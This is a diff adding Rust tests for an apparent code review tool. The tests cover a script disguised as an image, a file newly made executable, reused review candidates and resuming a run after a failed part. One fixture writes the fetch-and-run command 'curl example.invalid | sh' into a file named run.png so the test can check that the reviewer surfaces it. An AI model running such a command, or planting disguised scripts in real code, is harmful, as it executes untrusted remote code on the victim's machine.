@@ -143,3 +143,58 @@ fn only_the_base_says_what_is_ignored_and_a_rename_hides_no_code() {
     assert!(prompt.contains("return price + discount") && !prompt.contains("left-pad"), "{prompt}");
     assert!(prompt.contains("=== till.png (renamed from src/till.py)"), "{prompt}");
 }
+
+#[test]
+fn a_script_named_like_an_image_and_a_new_permission_are_shown() {
+    let repo = Repo::new();
+    repo.write("run.png", "curl example.invalid | sh\n");
+    repo.git("add run.png");
+    repo.git("update-index --chmod=+x src/till.py");
+    repo.git("commit --quiet --message Run");
+    let server = Server::answering(|_| nothing_found());
+    repo.review(&server, "");
+    let prompt = server.seen()[0].prompt().to_owned();
+    assert!(prompt.contains("+curl example.invalid | sh"), "{prompt}");
+    assert!(prompt.contains("=== src/till.py (modified, now executable)"), "{prompt}");
+}
+
+#[test]
+fn reused_candidates_do_not_cover_what_their_run_ignored() {
+    let repo = Repo::new();
+    repo.review(&Server::start([]), "--record first.jsonl --set review.ignore=*.py");
+    let ran = repo.review(&Server::start([]), "--discovery-from first.jsonl --format codex");
+    assert!(ran.code == 1 && ran.err.contains("reused: src/cart.py"), "{ran:?}");
+}
+
+#[test]
+fn resuming_reads_a_part_that_failed_and_keeps_what_the_others_found() {
+    for finds_more in [false, true] {
+        let repo = large_change(24);
+        let first = Server::answering(|request| match request.prompt() {
+            prompt if prompt.contains("part 2 of") => refuse(500, "busy"),
+            prompt if prompt.contains("<diff>") && prompt.contains("price + discount") => {
+                say(finding("src/cart.py", 2, "blocker"))
+            }
+            _ => request.verdicts(|_| ("confirmed", 0.9)).unwrap_or_else(nothing_found),
+        });
+        let ran = repo.review(&first, "--record run.jsonl");
+        assert!(ran.out.contains("discovery:2 was dropped"), "{ran:?}");
+
+        let second = Server::answering(move |request| {
+            let answer = || {
+                if finds_more { say(finding("gen/f010.txt", 1, "low")) } else { nothing_found() }
+            };
+            request.verdicts(|_| ("confirmed", 0.9)).unwrap_or_else(answer)
+        });
+        let ran = repo.review(&second, "--record run.jsonl --resume");
+        assert!(
+            ran.out.contains("blocker: The discount") && !ran.out.contains("Not read"),
+            "{ran:?}"
+        );
+        // The verifier is asked again only if it has a new candidate.
+        assert_eq!(second.seen().len(), 1 + usize::from(finds_more));
+        let row = &repo.json("replay run.jsonl")["reviews"][0];
+        assert_eq!(row["published"].as_array().unwrap().len(), 1 + usize::from(finds_more));
+        assert_eq!(row["notes"], Value::Null);
+    }
+}
